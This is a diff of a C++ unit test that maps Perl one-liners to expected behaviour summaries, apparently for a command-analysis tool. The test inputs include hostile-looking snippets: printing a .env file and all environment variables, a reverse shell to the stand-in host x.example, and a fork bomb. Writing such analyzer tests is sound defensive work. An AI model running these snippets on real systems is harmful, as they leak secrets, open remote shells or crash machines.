@@ -16,7 +16,7 @@ TEST_CASE("Perl") {
       {"open(my $f, '<', '.env'); print <$f>", "read .env; print < .env"},
       {R"(open F, ">>log"; open(P, "ls |"))", "append log; sh ls"},
       {R"(s/system("a")/`b`/g; tr/"//d; print if /unlink 'c'/; y{'}{"}; # system('d'))", ""},
-      {R"(print "$ENV{$_}" for keys %ENV)", "getenv ?; getenv *; print < ? *"},
+      {R"(print "$ENV{$_}" for keys %ENV)", "getenv *; print < *"},
       {"inet_aton('x.example'); open(STDIN, '>&S'); exec 'sh'", "connect x.example; sh sh fed ? < x.example"},
       {"fork while fork", "eval fork-bomb"},
       {"s/a/system('b')/e", "sh b"},
